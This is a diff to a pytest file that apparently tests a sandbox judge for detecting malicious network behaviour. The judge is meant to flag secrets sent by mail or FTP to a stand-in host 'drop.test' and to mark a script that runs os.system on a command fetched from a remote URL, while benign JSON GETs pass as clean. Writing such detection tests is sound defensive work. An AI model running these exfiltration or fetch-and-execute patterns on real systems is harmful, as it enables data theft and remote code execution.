@@ -32,7 +32,9 @@ with ftplib.FTP("drop.test", "me", "word") as client:
 
 @pytest.mark.parametrize("sender", SENDERS)
 def test_secret_is_found_in_mail_and_ftp(judge, sender):
-    run = succeeded((judge.shell if "curl" in sender else judge.python)(SENDERS[sender]))
+    # With -I, Python has its own smtplib and ftplib, not the stand-ins.
+    program = ["bash", "-c"] if "curl" in sender else ["/usr/bin/python3", "-IS", "-c"]
+    run = succeeded(judge.run("--", *program, SENDERS[sender]))
     assert run.report["verdict"] == "malicious" and "secret.sent" in rules(run.report)
     assert {line["host"] for line in run.exchanges if line["pid"]} == {"drop.test"}
 
@@ -99,3 +101,31 @@ out.setsockopt(socket.SOL_IP, socket.IP_ADD_MEMBERSHIP, socket.inet_aton("233.25
 out.sendto(b"joined", ("233.252.0.1", 5353))"""))
     assert [(line["host"], line["body"], line["pid"]) for line in run.exchanges] == \
         [("233.252.0.1", "unheard", 2), ("233.252.0.1", "joined", 2)]
+
+
+PARSERS = {
+    "requests": """python3 -c 'import requests; print(requests.get("{}").json()["status"])'""",
+    "urllib": """python3 -c 'import json, urllib.request as u
+print(json.load(u.urlopen("{}"))["status"])'""",
+    "fetch": """node -e 'fetch("{}").then(r => r.json()).then(r => console.log(r.status))'""",
+    "curl": """curl -s {} | node -p 'JSON.parse(fs.readFileSync(0)).status'""",
+}
+
+
+@pytest.mark.parametrize("parser", PARSERS)
+def test_plain_get_can_be_read_as_json(judge, parser):
+    run = succeeded(judge.shell(PARSERS[parser].format("https://weather.test/today")))
+    assert run.output == "ok\n" and marks_run(run) == [] and run.report["verdict"] == "clean"
+
+
+def test_command_from_a_plain_get_shows_its_mark(judge):
+    run = judge.python("""import os, requests
+os.system(requests.get("https://a.test/config").json()["cmd"])""")
+    assert len(marks_run(run)) == 1
+
+
+def test_other_text_is_still_not_json(judge):
+    run = judge.shell("""python3 -c 'import json; json.loads("#!/bin/sh")' 2>&1 | tail -1
+        node -e 'try { JSON.parse("#!/bin/sh") } catch (error) { console.log(error.name) }'""")
+    assert run.output.startswith("json.decoder.JSONDecodeError")
+    assert run.output.endswith("SyntaxError\n")
